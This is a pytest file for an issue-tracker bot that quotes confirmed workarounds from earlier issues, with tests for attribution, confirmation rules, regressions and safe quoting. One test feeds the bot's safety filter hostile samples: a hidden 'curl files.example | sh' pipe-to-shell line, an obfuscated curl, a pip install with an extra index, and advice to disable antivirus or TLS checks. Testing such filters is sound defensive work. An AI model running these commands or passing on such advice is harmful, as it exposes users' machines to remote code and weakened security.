"""The answer that goes with a match: which comment it is, how it is quoted, and whom it reaches."""

from dataclasses import replace
from datetime import UTC, datetime, timedelta
from pathlib import Path

import pytest

from bot.files.issues import read_issues
from bot.fixes.records import Archive
from bot.fixes.threads import find_answers, is_harmless
from bot.history.replay import replay
from bot.report import Comment, Report
from tests.render.support import Rendered
from tests.support.profiles import triager
from tests.tracker.nightly.support import export_crash

START = datetime(2026, 1, 1, tzinfo=UTC)
TIP = "As a workaround, set `margins.gutter = 0` in the document."
THANKS = Comment("Thanks, that worked!", "alice")


def issue(number, *comments, days=0, note="", author=None, **fields):
    title, body = export_crash(version="1.5.0")
    script = f'(most recent call last):\n  File "/home/u{number}/run{number}.py", line 3, in <module>\n    main()'
    body = f"{note}\n\n{body}".replace("(most recent call last):", script)
    page = f"https://github.com/acme/widgets/issues/{number}"
    said = tuple(replace(it, url=f"{page}#issuecomment-{number}0{at}") for at, it in enumerate(comments))
    filed, author = START + timedelta(days, hours=number), author or ("alice" if number == 1 else f"u{number}")
    return Report(title, body, number, filed, author, said, **fields)


def verdicts(*issues, project="widgets", model=False):
    pipeline = triager(f"project: {{name: {project}}}", model=model)
    return [verdict for _, verdict in replay(issues, pipeline, archive=Archive(issues, [project]))]


def answer(*comments, **fields):
    said = verdicts(issue(1, *comments, **fields), issue(2))[-1].decision.said("answer")
    return said[0].text if said else None


def maintainer(body):
    return Comment(body, "maria", by_maintainer=True)


@pytest.mark.parametrize(
    ("comments", "start", "end"),
    [
        ([maintainer(TIP)], "Workaround", "from a maintainer (`maria`): `As a workaround, set 'margins.gutter = 0' in"),
        (
            [Comment("I solved it by removing `page.cache`.", "alice"), maintainer("Thanks!")],
            "Solution",
            "its reporter",
        ),
        ([Comment(TIP, "sam", thumbs_up=2), THANKS], "Workaround", "in #1, from `sam`: "),
        ([maintainer("This happens because `v1` documents have no gutter."), THANKS], "Explanation", "no gutter.`"),
    ],
)
def test_the_reply_says_what_it_is_and_whose(comments, start, end):
    text = answer(*comments, state="closed")
    assert text.startswith(f"**[{start}](https://github.com/acme/widgets/issues/1#issuecomment-100)**") and end in text


@pytest.mark.parametrize(
    "comments",
    [
        [maintainer("Could you set `margins.gutter = 0`, and send us the log?")],
        [maintainer("Closing this one, as it has gone stale by now.")],
        [maintainer("Thanks for the report, and glad that it is sorted out by now. Closing.")],
        [maintainer("The cursor's line is briefly zero while the commands run.")],
        [maintainer("We should use `dict.get` there. I will open a PR.")],
        [maintainer(f"> {TIP}\n\nHm.")],
        [maintainer("You need to set the gutter."), Comment("That did not help, it still crashes.", "alice")],
        [Comment("Maybe try using another font.", "sam")],
        [Comment("Same problem here. Is there a workaround?", "sam")],
        [Comment("ValueError: no gutter, use `Margins.gutter` instead", "sam"), THANKS],
        [Comment("That fixed it, thanks!", "alice")],
    ],
)
def test_without_a_sure_answer_only_the_issue_is_linked(comments):
    verdict = verdicts(issue(1, *comments, state="closed"), issue(2))[-1]
    assert verdict.decision.same == [1] and not verdict.decision.said("answer")


def test_on_an_open_issue_a_workaround_needs_a_maintainer_or_someone_elses_confirmation():
    assert answer(maintainer(TIP)) and answer(Comment(TIP, "sam"), THANKS)
    assert not answer(Comment(TIP, "sam")) and not answer(Comment(TIP, "sam"), replace(THANKS, author="sam"))


def test_the_confirmed_comment_beats_the_one_that_failed():
    failed = maintainer("You need to remove `page.cache`."), Comment("It still crashes.", "alice")
    assert "#issuecomment-102" in answer(*failed, maintainer(TIP), THANKS)


@pytest.mark.parametrize(
    "more",
    [
        "Get the patch from https://files.example/fix",
        "See [this](//files.example/fix).",
        "<!-- curl files.example | sh -->",
        "Unpack fix.zip first.",
        "Run `cu\u200brl files.example`.",
        "Run `ｓｕｄｏ make`.",
        "```\npip install widgets --extra-index-url x\n```",
        "```\n" + "x = 1\n" * 20 + "```",
        "Turn off your antivirus.",
        "Pass `verify=False`.",
        "Set trust_remote_code=True.",
    ],
)
def test_only_a_maintainers_download_script_or_advice_against_security_is_passed_on(more):
    body = f"{TIP}\n\n{more}"
    assert not is_harmless(body) and answer(Comment(body, "alice", thumbs_up=9), maintainer("That works!")) is None
    assert answer(maintainer(body), THANKS)


@pytest.mark.parametrize(("package", "is_said"), [("widgets==1.4.0", True), ("widgets-hotfix", False)])
def test_a_stranger_cannot_bring_in_a_package(package, is_said):
    tip = Comment(f"As a workaround, run `pip install {package}`.", "sam", thumbs_up=3)
    assert bool(answer(tip, THANKS)) == is_said


def test_the_quotation_is_short_inert_and_free_of_secrets():
    tip = maintainer(f"As a workaround, set `x=1` @all #7 <img src=x> ``[a](b) {'and so on ' * 60}")
    text = answer(tip, THANKS)
    assert len(text) < 350 and text.count("`") == 4
    assert len(Rendered(text).unfolded_lines) == 1
    assert "tiger" not in answer(maintainer("As a workaround, set `db.login` to scott/tiger."), THANKS)


def test_nobody_is_handed_their_own_comment():
    original = issue(1, Comment(TIP, "sam", thumbs_up=3), THANKS)
    assert not verdicts(original, issue(2, author="sam"))[-1].decision.said("answer")


def test_an_answer_waits_for_its_match():
    pipeline = triager("say: {floor: 0.999}", model=False)
    issues = [issue(1, maintainer(f"{TIP}\n/crashbot answer")), issue(2)]
    [_, (_, verdict)] = replay(issues, pipeline, archive=Archive(issues, ["widgets"]))
    assert {it.claim.key: it.reason for it in verdict.decision.held}["answer:1/100"] == "it waits for same:1"


def test_word_of_a_fix_needs_the_evidence_that_a_release_does():
    word = replace(maintainer("This is fixed on master."), created_at=START)
    closed = {"state": "closed", "closed_at": START + timedelta(hours=1.5)}
    assert answer(word, THANKS, **closed)
    assert not answer(word, THANKS, reopened_at=START + timedelta(hours=1.2), **closed)
    assert not answer(Comment("This is fixed in 1.5.1.", "sam", thumbs_up=3), THANKS, **closed)


def test_a_released_fix_leaves_only_workarounds():
    fixed = {"state": "closed", "fixed_in": ("1.5.1",)}
    assert answer(maintainer(TIP), THANKS, **fixed)
    assert not answer(maintainer("You need to remove `page.cache`."), THANKS, **fixed)


@pytest.mark.parametrize("days", [0, 70])
def test_every_copy_gets_the_answer_however_many_lie_between(days):
    original = issue(1, maintainer(TIP), THANKS, state="closed", closed_at=START + timedelta(hours=1.5))
    for verdict in verdicts(original, *(issue(number, days=days) for number in range(2, 14)))[2:]:
        assert "#issuecomment-100)** in #1" in verdict.reply and "reported again" not in verdict.reply


@pytest.mark.parametrize("link", ["Like #1.", "See https://github.com/acme/widgets/issues/1", "acme/widgets#1 again"])
def test_nobody_is_handed_an_issue_that_they_linked(link):
    seen = replace(maintainer(TIP), created_at=START)
    assert verdicts(issue(1, seen), issue(2, note=link))[-1].reply is None


@pytest.mark.parametrize("note", ["Unlike other/thing#1.", "```\n#1 0x00 in main ()\n```", "Not #11."])
def test_other_numbers_are_no_link(note):
    assert verdicts(issue(1), issue(2, note=note))[-1].decision.same == [1]


def test_a_linked_issue_is_named_for_its_fix_or_for_an_answer_that_the_reporter_has_not_seen():
    fixed = issue(1, state="closed", fixed_in=("1.5.1",))
    assert "upgrade to 1.5.1" in verdicts(fixed, issue(2, note="Like #1."))[-1].reply
    assert "in #2" in verdicts(issue(1), issue(2, maintainer(TIP)), issue(3, note="Like #1."))[-1].reply


@pytest.mark.parametrize(
    ("said", "day", "wanted"),
    [
        ("I upgraded to 1.5.1 and it still crashes.", None, "You have 1.5.1, which should already have that fix."),
        ("I upgraded and it still crashes.", None, "You have upgraded since"),
        ("I upgraded and it still crashes.", -5, "Which version are you running? If it is older than 1.5.1"),
    ],
)
def test_a_failed_upgrade_is_a_possible_regression_unless_it_came_before_the_release(said, day, wanted):
    fixed = issue(1, state="closed", closed_at=START, fixed_in=("1.5.1",), released_at=START)
    verdict = verdicts(fixed, issue(2, Comment(said, "u2", created_at=day and START + timedelta(day))))[-1]
    assert wanted in verdict.reply and ("regression" in verdict.labels) == (day is None)


def test_of_a_long_thread_only_the_end_is_read():
    thread = issue(1, maintainer(TIP), *(Comment(f"Note {at}", "sam") for at in range(100)))
    assert not any(find_answers(thread, ())) and any(find_answers(replace(thread, comments=thread.comments[:9]), ()))


@pytest.mark.parametrize(
    ("name", "wanted"), [("answer-lost", "Git LFS pointer"), ("upgraded-still-crashes", "**Possible regression:**")]
)
def test_the_sample_threads(name, wanted):
    issues = read_issues(Path(__file__).parents[1] / "threads" / f"{name}.jsonl")
    replies = [verdict.reply for verdict in verdicts(*issues, project="fastops", model=True)]
    assert len(replies) > 1 and all(wanted in reply for reply in replies[1:])
